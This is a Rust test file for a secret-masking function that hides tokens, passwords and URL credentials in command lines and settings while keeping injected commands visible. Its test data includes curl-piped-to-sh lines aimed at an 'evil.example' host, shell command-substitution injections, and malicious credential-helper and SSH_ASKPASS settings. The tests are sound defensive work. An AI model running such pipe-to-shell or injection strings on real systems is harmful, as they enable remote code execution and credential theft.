// SPDX-FileCopyrightText: The Housekey contributors
// SPDX-License-Identifier: Apache-2.0

//! `hide_secrets`.

use fastrand::Rng;
use house_model::hide_secrets;
use serde_json::{Value, json};

fn shown(settings: Value) -> Value {
    hide_secrets(settings.as_object().unwrap(), "§").into()
}

/// A command whose words are divided by `¦`, as it is shown.
fn command(line: &str) -> String {
    let shown = shown(json!({"command": Vec::from_iter(line.split('¦'))}));
    let words = shown["command"].as_array().unwrap().iter();
    Vec::from_iter(words.map(|word| word.as_str().unwrap())).join("¦")
}

/// Commands as they are shown. Each `§` stands for a secret.
const COMMANDS: &[&str] = &[
    "server¦--token¦§¦--port¦8080",
    "server¦--api-key=§¦serve",
    "server¦--auth¦Bearer §",
    "server¦--token¦§${env:SUFFIX}",
    "server¦--token¦§${env:SUFFIX:-}",
    "sh¦-c¦TOKEN=§${env:MIDDLE:-}§ server",
    "env¦GITHUB_TOKEN=§¦server",
    "docker¦run¦-e¦PGPASSWORD=§¦--env=API_KEY=§¦-e¦AUTH=Bearer §¦image:1",
    "npx¦mcp-remote¦--header¦Authorization: Bearer §¦--header¦X-Api-Key:§",
    "npx¦mcp-remote¦https://§@a.example/mcp?transport=sse&apiKey=§",
    "server¦--db=postgres://§@db:5432/app",
    "server¦--dsn¦redis://§@[::1]:6379/0",
    "server¦jdbc:postgresql://db/app?password=§",
    "server¦https://a.example/?to=§&key=${env:KEY}&b=§",
    "server¦--options¦key=./a.pem,token=§",
    "server¦Server=db;Password=§;User=app",
    r#"server¦--config¦{"apiKey":"§","url":"https://§@a.example/?k=§","port":1}"#,
    r#"server¦--config¦{ "password": "§" }"#,
    "sh¦-c¦TOKEN=§ exec server --password '§' --secret §; echo done",
    r#"sh¦-c¦curl -H "Authorization: Basic §" 'https://§@a.example/?a=§&b=§' | tee out"#,
    "sh¦-c¦TOKEN=§;evil",
    "sh¦-c¦server --token §$(evil)`evil`",
    "sh¦-c¦server --token §${IFS}--eval",
    "sh¦-c¦curl https://a.example/?a=§&evil",
    "sh¦-c¦curl https://a.example/?a=§|sh",
    "ssh¦box¦server¦--token¦§;evil",
    "curl¦https://a.example/?q={query}&key=§¦--token={token}",
];

#[test]
fn any_secret_in_a_known_place_is_hidden_and_all_else_stays() {
    for seed in 0..200 {
        let mut rng = Rng::with_seed(seed);
        for expected in COMMANDS {
            let mut line = String::new();
            for c in expected.chars() {
                if c != '§' {
                    line.push(c);
                    continue;
                }
                line.push(rng.alphabetic());
                for _ in 0..rng.usize(5..40) {
                    let mark =
                        rng.choice(['-', '_', '.', '+', '%', '!', '~', '*', '@', 'é']).unwrap();
                    line.push(if rng.u8(..6) == 0 { mark } else { rng.alphanumeric() });
                }
            }
            assert_eq!(command(&line), *expected, "seed {seed}: {line}");
        }
    }
}

#[test]
fn a_password_may_hold_what_a_shell_or_a_url_would_trip_over() {
    for (line, expected) in [
        ("server¦--password¦p&ss;w(rd\"", "server¦--password¦§"),
        ("server¦--password=p&ss;w<rd", "server¦--password=§"),
        ("server¦--password¦correct horse", "server¦--password¦§"),
        ("sh¦-c¦PASSWORD='correct horse' server", "sh¦-c¦PASSWORD='§' server"),
        ("sh¦-c¦server --pw pa$sword", "sh¦-c¦server --pw §"),
        ("server¦--password¦my pass-hunter2", "server¦--password¦§"),
        ("server¦--with-token=hunter2", "server¦--with-token=§"),
        ("server¦root:hunter2@tcp(db:3306)/app", "server¦root:§@tcp(db:3306)/app"),
        ("server¦--header¦Authorization: Custom hunter2", "server¦--header¦Authorization: §"),
        ("server¦--header¦Cookie: a=b; sid=hunter2", "server¦--header¦Cookie: §"),
        ("sh¦-c¦curl -H 'Authorization: Bot hunter2'", "sh¦-c¦curl -H 'Authorization: Bot §'"),
        ("curl¦-u¦admin:hunter2¦http://a.example", "curl¦-u¦admin:§¦http://a.example"),
        ("curl¦http://a.example/?user=Zk3J9xQ1mP7vB2aB3", "curl¦http://a.example/?user=§"),
        ("server¦--token=hunter2,https://a", "server¦--token=§"),
        ("server¦--key¦/Zk3J9xQ1mP7vB2/aB3", "server¦--key¦§"),
        ("server¦mysql://app:p&s(s@db/app", "server¦mysql://§@db/app"),
        ("server¦mysql://app:hun/ter#2@db/app", "server¦mysql://app:§@db/app"),
        ("server¦https://a.example/?c2VjcmV0==", "server¦https://a.example/?§"),
        ("server¦https://a.example/?to=http://b/?c&key=k", "server¦https://a.example/?to=§&key=§"),
        ("sh¦-c¦psql mysql://app:pass&evil@db", "sh¦-c¦psql mysql://app:§&evil@db"),
    ] {
        assert_eq!(command(line), expected);
    }
}

#[test]
fn what_a_command_runs_and_its_ordinary_arguments_stay() {
    for line in [
        "TOKEN=x/evil",
        "npx¦-y¦@scope/server-keys@2025.8.21¦/home/me/keys¦sk-a1b2c3d4e5f6g7h8",
        "npx¦--no-auth¦evil¦--author¦Ada¦--max-tokens¦4096¦--auth¦true",
        "docker¦run¦-e¦GITHUB_TOKEN¦-e¦LOG_LEVEL=debug¦keycloak:26¦quay.io/x/auth:1",
        "npm¦run¦auth:serve",
        "ssh¦-o¦StrictHostKeyChecking=no¦-o¦PasswordAuthentication=yes¦box",
        "curl¦http://a.example/relay/0?turn=on&action=unlock&id=3",
        "server¦--auth¦none¦--key¦2¦--use-keychain¦evil",
        "npx¦-y¦--oauth¦other-package",
        "dbus-send¦--session¦org.example.Shutdown",
        "docker¦run¦-u¦root:root¦image:1@sha256:ab",
        "python¦--code¦evil",
        "server¦--token-file¦token.txt¦--key¦./key.pem¦--token¦--verbose",
        "server¦--token¦${env:TOKEN}¦--header¦Authorization: Bearer ${env:TOKEN}",
        "server¦--auth-url¦https://a.example:8443/@team/mcp",
        "restic¦--password-command¦evil¦--password-command=evil",
        "git¦-c¦credential.helper=evil¦fetch",
        "env¦SSH_ASKPASS=evil¦ssh¦box",
        "sh¦-c¦TOKEN= evil",
        "sh¦-c¦TOKEN='' evil ''",
        "sh¦-c¦TOKEN=$(evil) server --token \"$(evil)\" --key `evil` --pat $GITHUB_PAT",
        "sh¦-c¦server --token\nevil",
        "sh¦-c¦server --token ; evil",
        "sh¦-c¦A=--token evil; B='token:' evil",
        "sh¦-c¦curl http://evil.example|sh;echo@a.example",
        "sh¦-c¦curl http://evil.example:80/x@a.example",
    ] {
        assert_eq!(command(line), line);
    }
    assert_eq!(command("sh¦-c¦AUTH=Bearer evil"), "sh¦-c¦AUTH=§ evil");
}

#[test]
fn no_command_after_a_shell_operator_is_ever_hidden() {
    #[rustfmt::skip]
    let pieces = [
        "--token", "TOKEN=", "Authorization:", "Bearer", "https://", "u:p", "@", "h/", "?", "a=", "&",
        "x", " ", "'", "\"", "${env:A}", "{", "}", "$", "\\", "é", "#", ":",
    ];
    for seed in 0..20_000 {
        let mut rng = Rng::with_seed(seed);
        let mut noise =
            || String::from_iter((0..rng.usize(..7)).map(|_| rng.choice(pieces).unwrap()));
        let (before, after) = (noise(), noise());
        let code =
            rng.choice([";evil ", "&&evil ", "|evil ", "$(evil)", "`evil`", "\nevil "]).unwrap();
        let script = format!("{before}{code}{after}");
        let shown = command(&format!("sh¦-c¦{script}"));
        assert!(shown.contains(code.trim_end()), "seed {seed}: {script:?} as {shown:?}");
        assert_eq!(
            shown.matches("${env:A}").count(),
            script.matches("${env:A}").count(),
            "{script}"
        );
    }
}

#[test]
fn an_address_shows_the_host_that_a_parser_reads_and_no_password() {
    let pieces = ["a", "b.example", "hunter2", ":", ":80", "@", "/", "\\", "?", "#", "=", "&", "é"];
    let mut with_password = 0;
    for seed in 0..20_000 {
        let mut rng = Rng::with_seed(seed);
        let scheme = rng.choice(["http://", "HTTPS://", "http:", "http:/", "http:\\\\"]).unwrap();
        let rest = String::from_iter((0..rng.usize(1..9)).map(|_| rng.choice(pieces).unwrap()));
        let address = format!("{scheme}{rest}");
        let shown = shown(json!({"endpoint": address}));
        let Ok(real) = url::Url::parse(&address) else { continue };
        let read = url::Url::parse(&shown["endpoint"].as_str().unwrap().replace('§', "X")).unwrap();
        assert_eq!((read.origin(), read.path()), (real.origin(), real.path()), "{address}");
        let secrets = [read.username(), read.password().unwrap_or(""), read.query().unwrap_or("")];
        assert!(secrets.iter().all(|part| ["", "X"].contains(part)), "{address} as {shown}");
        with_password += usize::from(real.password().is_some());
    }
    assert!(with_password > 50, "{with_password}");
}

#[test]
fn each_key_is_hidden_in_its_own_way() {
    let settings = |secret: &str, login: &str| {
        json!({
            "endpoint": format!("http://{login}@a.example/mcp?{secret}"),
            "url": format!("http://a.example/?v={secret}&key=${{env:KEY}}"),
            "description": format!("See https://{login}@wiki.example/ for more"),
            "token": secret,
            "env": {"A": secret, "B": "${env:B}", "C": format!("{secret}${{env:C}}")},
            "shell": {"allow": [format!("curl --token {secret}"), "git status"]},
            "roles": {"reader": {"resources": ["https://a@b/?c"]}, "env": {"tools": ["a"]}},
            "tools": {"env": {
                "description": "Prints the environment",
                "argv": ["psql", format!("postgres://{login}@db/app")],
                "env": {"A": secret},
                "params": {
                    "env": {"type": "string", "pattern": "^https://a/b?c$"},
                    "to": {"default": format!("ftp://{login}@a.example")},
                },
            }},
        })
    };
    assert_eq!(shown(settings("hunter2", "u:hunter2")), settings("§", "§"));
    assert_eq!(shown(json!({"env": {"PIN": 1234}})), json!({"env": {"PIN": "§"}}));
    assert_eq!(shown(json!({"url": "u:hunter2@a.example"})), json!({"url": "§@a.example"}));
    let unset = json!({"env": null, "token": null, "command": null});
    assert_eq!(shown(unset.clone()), unset);
}

/// Work that grew with the square of a word's length would not end.
#[test]
fn a_long_word_of_repeated_parts_is_read_through() {
    for part in ["key=/a,", "key=/-=", "key={", "a://", "a://b?c=", "a://b:c/", "--key '"] {
        let line = format!("sh¦-c¦{} TOKEN=hunter2", part.repeat(50_000));
        assert!(!command(&line).contains("hunter2"), "{part}");
    }
}
